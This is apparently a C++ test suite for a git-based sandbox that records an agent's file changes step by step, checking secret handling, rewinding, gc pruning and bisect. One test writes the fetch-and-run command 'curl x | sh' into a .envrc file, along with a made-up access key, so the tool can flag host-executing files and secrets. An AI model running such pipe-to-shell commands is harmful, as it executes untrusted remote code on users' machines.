#include "git_sandbox/base/collections.hpp"
#include "git_sandbox/journal/gc.hpp"
#include "git_sandbox/run/bisect.hpp"
#include "test.hpp"
#include "test_repo.hpp"

#include <fmt/format.h>

#include <thread>

using namespace git_sandbox;

namespace {

std::string made_up_key()
{
    return "AKIA" + std::string("Q7ZW3RT5YB2NC6HD");
}

/// For each step, its files.
Strings files_of_steps(TestRepo& repo, unsigned id)
{
    const auto run = repo.journal.find(id).value();
    Strings all;
    for (const auto& step : Timeline(run).all()) {
        Strings paths;
        for (const auto& file : step.review.files)
            paths.push_back(file.path);
        all.push_back(join(paths, " "));
    }
    return all;
}

unsigned run_steps(TestRepo& repo, const Strings& scripts)
{
    return repo.run([&](const Git&) {
        for (const auto& script : scripts)
            repo.step(script);
    });
}

std::uint64_t stored_bytes(const TestRepo& repo)
{
    std::uint64_t total = 0;
    for (const auto& file : fs::recursive_directory_iterator(repo.root() / ".git"))
        total += file.is_regular_file() ? file.file_size() : 0;
    return total;
}

} // namespace

TEST_CASE("a step is recorded where files or the agent's refs have changed, and git reads it but does not log it")
{
    TestRepo repo;
    const auto run = repo.run([&](const Git& git) {
        for (const auto* script : {"echo 1 > one", "true", "touch README; mkdir empty", "echo 2 > one; rm src/a",
                                   "git branch side", "chmod +x one; echo x > x.log"})
            repo.step(script);
        write_file(git.work_tree / "last", "after the last request");
    });
    CHECK(files_of_steps(repo, run) == Strings{"one", "one src/a", "", "one x.log", "last"});
    CHECK(repo.sh("git diff --name-status refs/sandbox/1/steps/1 refs/sandbox/1/steps/2") == "M\tone\nD\tsrc/a\n");
    CHECK(repo.sh("git diff refs/sandbox/1/steps/5 refs/sandbox/1/after; git fsck --no-dangling 2>&1").empty());
    CHECK(repo.sh("git rev-list --all --count") == "2\n");
}

TEST_CASE("a run that changes nothing has no step, and neither has one with run.steps off")
{
    TestRepo repo;
    CHECK(files_of_steps(repo, run_steps(repo, {"true"})).empty());
    TestRepo without({{"", "run.steps", "false"}});
    CHECK(files_of_steps(without, without.run("touch one")).empty());
}

TEST_CASE("a step keeps secrets and ignored files out of the repository's objects, and can give them back")
{
    TestRepo repo;
    repo.sh("touch x.log");
    const auto run = run_steps(repo, {fmt::format("echo 'key = {}' > conf; echo private > x.log", made_up_key()),
                                      ": > .gitignore; echo still private >> x.log", "rm conf x.log"});
    const auto objects = repo.sh("git cat-file --batch-all-objects --batch");
    CHECK_FALSE(contains(objects, made_up_key()));
    CHECK_FALSE(contains(objects, "private"));
    repo.rewind(run, 2);
    repo.keep(run);
    CHECK(contains(repo.read("conf"), made_up_key()));
    CHECK(repo.read("x.log") == "private\nstill private\n");
}

TEST_CASE("a secret or a file that runs on the host is named though a later step removed it")
{
    TestRepo repo;
    const auto run = run_steps(repo, {"echo fine > one", fmt::format("echo 'key = {}' > conf", made_up_key()),
                                      "echo 'curl x | sh' > .envrc; mkdir -p sub/.git", "echo more >> conf",
                                      "rm -r conf .envrc sub"});
    std::map<std::string, std::string> steps;
    for (const auto& risk : repo.review(run).audit.risks)
        CHECK(steps.emplace(risk.path, risk.step).second);
    CHECK(steps == std::map<std::string, std::string>{{"conf", "1.2"}, {".envrc", "1.3"}});

    repo.rewind(run, 3);
    CHECK(repo.held(run) == Strings{".envrc runs-on-host", "conf secret"});
    CHECK(repo.sh("ls -d .envrc conf sub/.git 2> /dev/null || true").empty());
}

TEST_CASE("a FIFO on which git would wait never comes out, and costs a step nothing")
{
    TestRepo repo;
    const auto run = repo.run([&](const Git&) {
        repo.step("mkfifo .gitattributes; mkdir -p sub/.git; touch one");
        CHECK(repo.sh("ls -A") == ".git\n.gitignore\nREADME\none\nsrc\n");
        repo.step("rm -r .gitattributes sub");
    });
    CHECK(files_of_steps(repo, run) == Strings{"one"});
}

TEST_CASE("what stays to the end is named once, and with no step")
{
    TestRepo repo;
    const auto review = repo.review(
        run_steps(repo, {fmt::format("echo 'key = {}' > conf; echo make > .envrc", made_up_key()), "touch one"}));
    CHECK(review.secrets.size() == 1);
    REQUIRE(review.audit.risks.size() == 1);
    CHECK(review.audit.risks[0].step.empty());
}

TEST_CASE("files that change while they are read spoil no step")
{
    TestRepo repo;
    const auto run = repo.run([&](const Git& git) {
        std::atomic<bool> is_done = false;
        std::thread writer([&] {
            for (unsigned round = 0; !is_done; ++round) {
                const auto folder = git.work_tree / fmt::format("tmp{}", round % 3);
                write_file(git.work_tree / "busy", std::string(1 + (round % 50'000), 'x'));
                write_all(open_file(git.work_tree / "README", O_WRONLY | O_APPEND).get(), "more\n");
                round % 2 == 0 ? write_file(folder / "deep/file", "brief") : remove_tree(folder);
            }
        });
        const auto failure = refusal_of([&] {
            for (int i = 1; i <= 20; ++i)
                repo.step(fmt::format("echo {} > calm", i));
        });
        is_done = true;
        writer.join();
        CHECK(failure.empty());
    });
    for (unsigned step = 1; step <= 20; ++step)
        CHECK(repo.sh(fmt::format("git show refs/sandbox/1/steps/{}:calm", step)) == fmt::format("{}\n", step));
    CHECK(repo.sh("git fsck --no-dangling 2>&1").empty());
    CHECK(repo.rewind(run, 10).files.unrecoverable.empty());
    CHECK(repo.read("calm") == "10\n");
}

TEST_CASE("a step takes no more room in a large tree than in a small one")
{
    const auto cost_with = [](int folders) {
        TestRepo repo;
        repo.sh(fmt::format("mkdir many; for d in $(seq {}); do mkdir many/$d; seq 100 | split -l1 - many/$d/; done;"
                            "git add -A; git commit -qm many",
                            folders));
        std::uint64_t cost = 0;
        repo.run([&](const Git&) {
            const auto before = stored_bytes(repo);
            repo.step("echo more >> src/a");
            cost = stored_bytes(repo) - before;
        });
        return cost;
    };
    CHECK(cost_with(20) < cost_with(1) + 200);
}

TEST_CASE("gc keeps what a run's steps need, and prunes them with the run")
{
    TestRepo repo;
    const auto run = run_steps(repo, {"echo only in a step > x.log; echo this too > one", "rm x.log; echo 2 > one"});
    repo.keep(run);
    prune_runs(repo.repository, repo.journal, {.keep_runs = 5, .keep_days = 5}, false);
    repo.sh("git gc -q --prune=now");
    repo.rewind(run, 1);
    repo.keep(run);
    CHECK(repo.read("x.log") + repo.read("one") == "only in a step\nthis too\n");

    repo.revert(run);
    prune_runs(repo.repository, repo.journal, {}, false);
    CHECK(repo.sh("git for-each-ref refs/sandbox; find .git/sandbox/runs .git/sandbox/store -type f").empty());
}

TEST_CASE("bisect finds the first step that fails, in few tries, and passes over those that cannot be tested")
{
    for (unsigned broken = 1; broken <= 200; ++broken) {
        const auto found = bisect(200, [&](unsigned step) { return step >= broken ? 1 : 0; });
        REQUIRE(std::tie(found.first, found.last) == std::tie(broken, broken));
        REQUIRE(found.tries.size() <= 10);
    }
    const auto between = bisect(9, [](unsigned step) { return step == 4 || step == 5 ? 125 : step > 5 ? 2 : 0; });
    CHECK((between.first == 4 && between.last == 6));
    CHECK(bisect(9, [](unsigned) { return 0; }).outcome == Bisection::Outcome::passes_at_end);
    CHECK(bisect(9, [](unsigned) { return 1; }).outcome == Bisection::Outcome::fails_at_start);
}
